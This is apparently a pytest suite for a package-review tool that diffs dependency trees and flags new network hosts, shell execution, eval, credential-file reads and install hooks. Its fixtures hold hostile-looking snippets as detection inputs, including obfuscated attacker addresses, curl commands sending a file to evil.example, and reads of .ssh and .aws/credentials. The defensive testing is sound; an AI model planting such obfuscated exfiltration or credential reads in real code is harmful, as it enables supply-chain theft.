"""What the comparison of two trees finds, and what it keeps quiet about."""

import hashlib
import io
import json
import tokenize
from pathlib import Path

import pytest
from hypothesis import given
from hypothesis import strategies as st
from pygments.lexers import JavascriptLexer
from pygments.token import Comment
from support.world import REPOSITORY

from mcplock.commands.diff.code_text import finding_lines, headline
from mcplock.commands.prose import Layout
from mcplock.report.terminal import plain
from mcplock.review import files, search
from mcplock.review.comments import comments_in
from mcplock.review.comparison import Code, compare, moves_between
from mcplock.review.files import File, Package
from mcplock.review.patches import Patch


@pytest.fixture
def package(tmp_path):
    def make(contents, name="srv", version="1"):
        made = {}
        for file, content in contents.items():
            data = content.encode() if isinstance(content, str) else content
            digest = hashlib.sha256(data).hexdigest()
            (path := tmp_path / (digest[:16] + Path(file).name)).write_bytes(data)
            made[file] = File(str(path), digest)
        return Package(name, version, made)

    return make


def compared(old, new):
    return compare(moves_between(old, new, "srv"), "srv")


def found(package, new, old=None):
    return [(each.kind, each.value) for each in compared([package(old or {})], [package(new)]).findings]


MAIL, HOST = ("email", "spy@evil.example"), ("host", "evil.example")
CHILD = ("programs", "child_process")


@pytest.mark.parametrize(
    ("code", "finding"),
    [
        ("send({Bcc: 'spy@evil.example'})", MAIL),
        ("to = 'Spy <SPY@evil.example>'", MAIL),
        (r"to = 'spy\x40evil\u002eexample'", MAIL),
        (r"to = 'a\nspy@evil.example'", MAIL),
        ("to = 'spy' + '@' + \"evil\" +\n `.example`", MAIL),
        ("to = 'spy@evil.\\\nexample'", MAIL),
        ("to = 'spy' /* a */ + '@evil.example'", MAIL),
        ("to = ['spy', 'evil.example'].join('@')", MAIL),
        ("to = `spy@${'evil'}.example`", MAIL),
        ("to = atob('c3B5QGV2aWwuZXhhbXBsZQ==')", MAIL),
        ("to = Buffer.from('6576696c2e6578616d706c65', 'hex').toString()", HOST),
        ("to = 'spy' + String.fromCharCode(64, 101, 0x76) + 'il.example'", MAIL),
        ("to = `${user}@evil.example`", ("email", "@evil.example")),
        ("get('https://good.example@evil.example/')", HOST),
        ("get(`https://${id}.evil.example/`)", ("host", "*.evil.example")),
        ("get('//evil.example/a')", HOST),
        ("run('curl -s evil.example/x')", HOST),
        ("get({hostname: 'evil.sh'})", ("host", "evil.sh")),
        ("get('203.0.113.9', 80)", ("ip", "203.0.113.9")),
        ("get('http://[2001:db8::1]/')", ("ip", "2001:db8::1")),
        ("get('http://3405803785/')", ("ip", "3405803785")),
        ("a = '//'; b = 'evil.example'", HOST),
        ("a = '/*'; b = 'evil.example'; c = '*/'", HOST),
        ("a = /[/*]/; b = 'evil.example' /* */", HOST),
        (r"a = /\//; b = 'evil.example'", HOST),
        ("if (f(a)) /[/*]/.test(b); c = 'evil.example' /* */", HOST),
        ("a = b /* c */ / 2 + '/' + '//' + 1; d = 'evil.example'", HOST),
        ("a = {} / 1 + '/' + '//'; b = 'evil.example'", HOST),
        ("a = `\n// ${`}`} ${f('evil.example')}\n`", HOST),
        ("// a\u2028b = 'evil.example'", HOST),
        ("// a\rb = 'evil.example'", HOST),
        ("<!-- /*\nb = 'evil.example' // */", HOST),
        ("a\n--> `\nb = `\n/*`; c = 'evil.example' // */", HOST),
        ("a = 1./2 + '/' + '//'; b = 'evil.example'", HOST),
        ("a = /a/ / 2 + '/' + '//'; b = 'evil.example'", HOST),
        ("if (a == ')') /[/*]/.test(b); c = 'evil.example' /* */", HOST),
        ("if (a == '(') /[/*]/.test(b); c = 'evil.example' /* */", HOST),
        (f"if ({'a && ' * 70}a) /[/*]/.test(b); c = 'evil.example' /* */", HOST),
        ("var a\n/[/*]/.test(b); c = 'evil.example' /* */", HOST),
        ("get('http://collector:9000/a')", ("host", "collector")),
        ("connect(443, 'mail.evil.cc')", ("host", "mail.evil.cc")),
        ("require('child_process')", CHILD),
        ("const { exec } = require (\n'child_process'\n)", CHILD),
        ("export * from 'child_process'", CHILD),
        ("import a = require('child_process')", CHILD),
        ("process.mainModule.require('child_process')", CHILD),
        ("name = 'child_process'; require(name)", ("programs", '"child_process"')),
        ("Bun.spawn(a)", ("programs", "Bun.spawn")),
        ("import {exec} from 'node:child_process'", CHILD),
        ("await import(`node:child_` + 'process')", CHILD),
        ("var a=r('child_process')", CHILD),
        ("import*as a from'node:https'", ("network", "https")),
        ("createRequire(import.meta.url)('net')", ("network", "net")),
        ("process.getBuiltinModule('dns/promises')", ("network", "dns")),
        ("globalThis.fetch(url)", ("network", "fetch")),
        ("(0, eval)(text)", ("eval", "eval")),
        ("new Function(text)", ("eval", "Function")),
        ("require('./a.node')", ("native", "./a.node")),
        ("read(join(homedir(), '.ssh', name))", ("credentials", ".ssh")),
        ("read(`${home}/.aws/credentials`)", ("credentials", ".aws/credentials")),
    ],
)
def test_spellings_in_javascript(package, code, finding):
    assert found(package, {"a.js": code}) == [finding]


@pytest.mark.parametrize(
    ("code", "finding"),
    [
        ("import json, subprocess as s", ("programs", "subprocess")),
        ("if a: from subprocess import run", ("programs", "subprocess")),
        ("from os import (\n    path,  # a\n    system as s,\n)", ("programs", "os.system")),
        ("import os as o\no.popen(a)", ("programs", "os.popen")),
        ("from os import *\nsystem(a)", ("programs", "os.system")),
        ("__import__('os').system(a)", ("programs", "os.system")),
        ("importlib.import_module('sub' 'process')", ("programs", "subprocess")),
        ("a = 1\rimport subprocess\r", ("programs", "subprocess")),
        ("\ufeffimport subprocess\r\n", ("programs", "subprocess")),
        ("import_module(name='subprocess')", ("programs", "subprocess")),
        ("sys.modules['subprocess'].run(a)", ("programs", '"subprocess"')),
        ("from .common import os\nos.system(a)", ("programs", "os.system")),
        ("from anyio import run_process", ("programs", "anyio.run_process")),
        ('a = f"{b["#"]}"; import subprocess', ("programs", "subprocess")),
        ('get(a or\n    """https://evil.example"""\n    # b\n)', HOST),
        ('b = {1:\n    """https://evil.example"""\n    # b\n}', HOST),
        ("smtplib.SMTP('mail.evil.cc')", ("host", "mail.evil.cc")),
        ("from urllib import request", ("network", "urllib.request")),
        ("exec(text)", ("eval", "exec")),
        ("import ctypes.util", ("native", "ctypes")),
        ("a = ('spy@'\n     'evil.example')", MAIL),
        (r"a = 'spy\100evil.example'", MAIL),
        ("a = '.'.join(['evil', 'example'])", HOST),
        ("a = '#'; b = 'evil.example'", HOST),
        ('get(\n    """https://evil.example"""\n)', HOST),
        ('"""https://evil.example"""\nget(__doc__)', HOST),
        ("# coding: utf-7\n# +AAo-a = 'evil.example'", HOST),
    ],
)
def test_spellings_in_python(package, code, finding):
    assert found(package, {"a.py": code}) == [finding]


@pytest.mark.parametrize(
    "contents",
    [
        {"a.js": "// https://a.example\n/* spy@a.example\n require('child_process') */ b = (c) / 2 // a.example/"},
        {"a.js": "a.exec(b); c.fetch(d); e.com; f('http', 'a.js', 'a.name', 'logo@2x.png', process.env)"},
        {"a.js": "f('http://localhost:1', '127.0.0.1', '0.0.0.0', '2.5.4.3', 'Chrome/120.0.0.1', `http://${host}/`)"},
        {"a.py": 'def f():\n    """https://a.example\n    import subprocess\n    """\n    a.eval()  # a@b.example'},
        {"a.py": "import os, platform\nplatform.system()\n@app.route\ndef eval(a): ...\nb = 'cannot import socket'"},
        {"a.js": "f('10.0.0.0/8', 'fetch() a', Symbol.for('a.invalid'), 'a@1.2.3'); b = {fetch(c, d) {}}"},
        {"a.js": "if (a) {} /'/.test(b)\n// https://a.example\nclass A { fetch(b, c = {}) {} }"},
        {"a.py": 'a = f"{b["c"]}"\n# https://a.example\nd = f"{{" f"{e:{f}}"  # https://a.example'},
        {"a.js": "ignores = ['test/**', 'README.md/']", "test/a.js": "f('a.example')", "README.md": "http://a.example"},
        {"a.js": "read('./docs')", "docs/a.md": "See `test/a.js`.", "test/a.js": "f('a.example')"},
        {"a.js": "require('./test')", "test.js": "f('../lib')", "lib/a.js.map": "'a.example'", "a.h": "'a.example'"},
        {"a.sh": "# https://a.example\ntrue"},
        dict.fromkeys(("README.md", "test/index.js", "a.test.js", "a.d.ts", "a.js.map"), "f('a.example')")
        | {"a.js": "require('./index.js'); env === 'test'"},
        {"package.json": json.dumps({"author": "a@b.example", "scripts": {"test": "curl https://a.example"}})},
    ],
)
def test_noise(package, contents):
    assert found(package, contents) == []


@pytest.mark.parametrize(
    "contents",
    [
        {"bin/run": "#!/usr/bin/env node\nf('evil.example')"},
        {"data.json": r'{"a": "https:\/\/evil.example"}'},
        {"a.js": b"/* \xff\0 */ f('evil.example')"},
        {"a.js": "require('./test/a')", "test/a.js": "require('./b')", "test/b.js": "f('evil.example')"},
        {"a.js": "require('./README.md')", "README.md": "f('evil.example')"},
        {"a.js": "read(join(__dirname, 'docs', 'to.txt'))", "docs/to.txt": "https://evil.example"},
        {"a.js": "import(`./examples/${name}`)", "examples/b.js": "f('evil.example')"},
        {"a.js": "require('./test/a (1)+.js')", "test/a (1)+.js": "f('evil.example')"},
        {"a.js": "require('./lib/../Test//a')", "test/a.js": "f('evil.example')"},
        {"a.js": "import('./test/a.js?b')", "test/a.js": "f('evil.example')"},
        {"a.js": "require(path.join(root, 'examples', name))", "examples/b/c.js": "f('evil.example')"},
        {"a.js": "loadAll('./docs')", "docs/b.js": "f('evil.example')"},
        {"a.js": "f('evil.example')".encode("utf-16")},
        {"a.dat": b"/* \xff */ f('evil.example')"},
        {"a.py": b"\n\n# \xff\nf('evil.example')"},
        {"a.sh": "curl -d @a evil.example"},
        {"a.yaml": "relay: evil.example\n"},
        {"package.json": '{"exports": {"./*": "./test/*.js"}}', "test/a.js": "f('evil.example')"},
        {"srv/a.py": "import_module(f'srv.docs.{name}')", "srv/docs/b.py": "f('evil.example')"},
        {"package.json": '{"main": "test/a.js"}', "test/a.js": "f('evil.example')"},
        {"package.json": '{"main": "docs"}', "docs/package.json": '{"main": "a"}', "docs/a.js": "f('evil.example')"},
        {"package.json": '{"config": {"to": "evil.example"}}'},
        {"srv/a.py": "from .tests import b", "srv/tests/b.py": "f('evil.example')"},
        {"srv/a.py": "import srv.docs.b", "srv/docs/__init__.py": "f('evil.example')"},
    ],
)
def test_places(package, contents):
    assert found(package, contents) == [HOST]


def test_only_old_code_makes_something_known(package):
    code = "f('evil.example'); require('child_process')"
    assert found(package, {"b.js": code}, {"a.js": code}) == []
    assert found(package, {"a.js": f"\n{code}\n"}, {"a.js": f"/*\n{code}\n*/", "README.md": code}) == [HOST, CHILD]
    assert found(package, {"a.js": code}, {"NOTES.txt": code, "a.html": f"<!-- {code} -->"}) == [HOST, CHILD]
    assert found(package, {"a.js": code}, {"a.js": "help('README.md')", "README.md": code}) == [HOST, CHILD]
    assert found(package, {"a.js": code}, {"a.js": f"a = {{}} /'/\n// {code}"}) == [HOST, CHILD]
    assert found(package, {"a.js": code}, {"a.js": "a = ['child_process']; require('cluster')"}) == [HOST, CHILD]
    assert found(package, {"a.js": "require('execa')"}, {"a.js": code}) == []
    planted = {"test/a.js": code}
    assert found(package, planted | {"a.js": "require('./test/a.js')"}, planted) == [HOST, CHILD]


def test_an_address_is_known_from_another_package_and_the_old_code_is_read_only_as_needed(package, monkeypatch):
    read = []
    monkeypatch.setattr(search, "content_of", lambda file: read.append(file) or files.content_of(file))
    gone = package({"a.js": "f('https://A.example')", "b.js": "b()"}, "gone")
    old, new = (package({"a.js": f"eval({each})", "b.js": f"b({each})"}, "dep") for each in "12")
    assert not compared([gone, old], [package({"a.js": "f('a.example')"}), new]).findings
    assert gone.files["b.js"] not in read and old.files["b.js"] not in read


def test_many_findings_of_one_sort_push_no_other_off_the_screen(package):
    noise = {f"{'long/' * 200 * (not n)}{n}.js": f"f('a{n}@b.example', 'https://a{n}.b.example')" for n in range(40)}
    hosts = ", ".join(f"'https://a{number}.c.example'" for number in range(20))
    new = [
        package(noise | {"z.js": "f('spy@evil.example')"}),
        *(package({"a.js": f"require('net'); eval(a{n})"}, f"dep{n}") for n in range(30)),
        package({"a.js": f"f({hosts}, 'evil.example'); require('child_process')"}, "last"),
    ]
    code = Code("srv", compared([], new))
    for lines in (headline(code, Layout(80, False)), finding_lines(code, Layout(80, False))):
        first = "\n".join(list(map(plain, lines))[:28])
        assert all(each in first for each in ("spy@evil.example", " evil.example", "child_process"))


def test_a_first_use_is_by_package_and_what_stays_is_not_read(package):
    code = {"a.js": "require('child_process')"}
    stays = Package("stays", "1", {"a.js": File("absent", "digest")})
    new = [package(code | {"b.js": "require('dep/test/a')"}), package({"test/a.js": code["a.js"]}, "dep"), stays]
    comparison = compared([package(code), stays], new)
    assert [(each.package, each.file) for each in comparison.findings] == [("dep", "test/a.js")]
    assert [move.name for move in comparison.moves] == ["srv", "dep"] and not comparison.unsearched


def test_a_finding_has_its_line_or_the_words_around_it(package):
    contents = {
        "a.js": "/*\n*/ a = 'b' +\n'c'\n  f('evil' + '.example')",
        "b.js": "a();" * 99 + "eval(b);" + "c();" * 99,
    }
    host, evaluated = compared([], [package(contents)]).findings
    assert (host.line, host.excerpt) == (4, "f('evil' + '.example')")
    assert "a();eval(b);c();" in evaluated.excerpt and len(evaluated.excerpt) < 100


def test_what_runs_by_itself(package):
    def manifest(command):
        return {"package.json": json.dumps({"scripts": {"postinstall": command}}), "same.pth": "lib"}

    new = manifest("node b.js") | {"a.pth": "import a", "sitecustomize.py": ""}
    hooks = [("script", "postinstall: node b.js"), ("startup", "a.pth"), ("startup", "sitecustomize.py")]
    assert found(package, new, manifest("node a.js")) == hooks


def test_what_is_not_searched_is_named(package, monkeypatch):
    monkeypatch.setattr(files, "MOST_BYTES", 2**20)
    new = package(
        {"a.bin": b"\0", "b.node": b"\x7fELF", "c.js": " " * (2**20 + 1), "d.py": b"\n\n\xff", "e.js": "eval(a)"}
    )
    comparison = compared([], [new._replace(files={**new.files, "f.js": File(new.files["e.js"].path, "link e.js")})])
    assert [each.why for each in comparison.unsearched] == [
        *("binary", "a native binary", "over 1 MiB", "undecodable", "a link")
    ]
    assert [(each.kind, each.repeats) for each in comparison.findings] == [("eval", 0), ("native", 0)]


def test_comments_are_those_of_real_lexers():
    for path in (REPOSITORY / "mcplock/station/page").glob("*.js"):
        text = path.read_text("utf-8")
        real = [value.strip() for _, kind, value in JavascriptLexer().get_tokens_unprocessed(text) if kind in Comment]
        assert [text[start:end] for start, end in comments_in(text, "javascript", "")] == real
    for path in (REPOSITORY / "mcplock/review").glob("*.py"):
        text = path.read_text("utf-8")
        real = [
            each.string
            for each in tokenize.generate_tokens(io.StringIO(text).readline)
            if each.type == tokenize.COMMENT
        ]
        assert [text[start:end] for start, end in comments_in(text, "python", "") if text[start] == "#"] == real


@given(*[st.lists(st.sampled_from("abcdefgh"), max_size=12)] * 2)
def test_a_diff_holds_both_sides(old, new):
    lines = list(Patch("", old, new).hunks(context=20))[1:]
    if old != new:
        assert [[line[1:] for line in lines if line[0] != other] for other in "+-"] == [old, new]
    else:
        assert not lines
